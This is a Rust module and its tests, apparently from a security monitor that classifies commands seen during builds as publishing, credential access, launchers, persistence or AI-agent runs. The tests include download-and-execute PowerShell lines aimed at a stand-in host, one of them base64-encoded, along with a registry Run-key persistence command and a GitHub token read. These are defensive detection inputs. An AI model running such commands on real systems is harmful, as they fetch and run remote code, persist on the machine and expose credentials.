//! The commands whose start is evidence.

use std::sync::LazyLock;

use data_encoding::BASE64;
use serde::Deserialize;

use super::Pattern;
use crate::common::domain::CommandClass;

#[derive(Deserialize)]
struct Command {
    class: CommandClass,
    #[serde(default)]
    programs: Vec<String>,
    #[serde(default)]
    verbs: Vec<String>,
    #[serde(default)]
    containing: Vec<String>,
    matching: Option<Pattern>,
    #[serde(default)]
    unless: Vec<String>,
    #[serde(default)]
    planted: bool,
}

static COMMANDS: LazyLock<Vec<Command>> = LazyLock::new(|| {
    #[derive(Deserialize)]
    struct File {
        command: Vec<Command>,
    }
    super::embedded::<File>(include_str!("../../../rules/watch/commands.toml")).command
});

/// `installed` is the program's name, if it came with the machine and not with the target.
pub fn classify(installed: Option<&str>, arguments: &[String]) -> Option<CommandClass> {
    let verb = arguments.iter().map(String::as_str).find(|argument| !argument.starts_with(['-', '+']));
    let allows = |list: &[String], word: Option<&str>| list.is_empty() || list.iter().any(|w| Some(&**w) == word);
    let matches = |command: &&Command| {
        let wanted = |argument: &String| command.containing.iter().any(|start| argument.starts_with(start));
        allows(&command.programs, installed)
            && allows(&command.verbs, verb)
            && (command.containing.is_empty() || arguments.iter().any(wanted))
            && command.matching.as_ref().is_none_or(|pattern| pattern.is_match(&as_line(arguments)))
            && !arguments
                .iter()
                .any(|argument| command.unless.iter().any(|word| word == argument.trim_end_matches("=true")))
    };
    COMMANDS.iter().find(matches).map(|command| command.class)
}

/// PowerShell takes a command as base64 of UTF-16, which is decoded here.
fn as_line(arguments: &[String]) -> String {
    let plain = |word: &String| match BASE64.decode(word.as_bytes()) {
        Ok(bytes) if bytes.get(1) == Some(&0) => bytes.iter().step_by(2).copied().map(char::from).collect(),
        _ => word.clone(),
    };
    arguments.iter().map(plain).collect::<Vec<_>>().join(" ")
}

/// The programs that a cell offers stand-ins for.
pub fn planted() -> impl Iterator<Item = &'static str> {
    COMMANDS.iter().filter(|command| command.planted).flat_map(|command| &command.programs).map(String::as_str)
}

/// Whether a program's only job is to fetch an address.
pub fn is_downloader(name: &str) -> bool {
    matches!(name, "curl" | "wget" | "wget2")
}

/// Whether a program runs the text that it is given, whatever version its name ends in.
pub fn is_interpreter(name: &str) -> bool {
    let name = name.trim_end_matches(|c: char| c.is_ascii_digit() || c == '.');
    matches!(
        name,
        "sh" | "dash" | "bash" | "zsh" | "ksh" | "ash" | "python" | "node" | "nodejs" | "perl" | "ruby" | "php"
    )
}

/// Whether an interpreter with these arguments takes its program from standard input.
pub fn reads_program_from_input(arguments: &[String]) -> bool {
    let decisive = arguments.iter().find(|word| !word.starts_with('-') || matches!(word.as_str(), "-" | "-s"));
    decisive.is_none_or(|word| matches!(word.as_str(), "-" | "-s" | "/dev/stdin"))
}

#[cfg(test)]
mod tests {
    use super::*;

    fn class(installed: Option<&str>, arguments: &str) -> Option<CommandClass> {
        classify(installed, &arguments.split_whitespace().map(String::from).collect::<Vec<_>>())
    }

    #[test]
    fn commands_match_by_verb_and_options() {
        assert_eq!(class(Some("cargo"), "+nightly -q publish"), Some(CommandClass::Publish));
        assert_eq!(class(Some("cargo"), "publish --dry-run"), None);
        assert_eq!(class(Some("npm"), "run publish"), None);
        assert_eq!(class(Some("gh"), "auth token"), Some(CommandClass::Credential));
        assert_eq!(class(Some("gh"), "auth status"), None);
        assert_eq!(class(Some("crontab"), "-l"), None);
    }

    #[test]
    fn another_systems_programs_match_by_their_whole_line() {
        let launcher = Some(CommandClass::Launcher);
        assert_eq!(class(Some("powershell.exe"), "-c IEX (iwr https://a.test/a)"), launcher);
        assert_eq!(class(Some("powershell"), "-enc aQB3AHIAIABhAC4AdABlAHMAdAB8AGkAZQB4AA=="), launcher);
        assert_eq!(class(Some("powershell"), "-c iwr https://a.test/a.zip -OutFile a.zip; Expand-Archive a.zip"), None);
        assert_eq!(class(Some("rundll32"), "./lib/a.dll,main"), launcher);
        assert_eq!(class(Some("rundll32"), "url.dll,FileProtocolHandler https://a.test/"), None);
        assert_eq!(class(Some("reg"), r"add HKCU\Software\CurrentVersion\Run /v a"), Some(CommandClass::Schedule));
        assert_eq!(class(Some("reg"), r"query HKCU\Software\CurrentVersion\Run"), None);
    }

    #[test]
    fn a_projects_own_program_matches_only_by_its_options() {
        assert_eq!(class(None, "-p hello"), None);
        assert_eq!(class(None, "--dangerously-skip-permissions -p hello"), Some(CommandClass::Agent));
    }
}
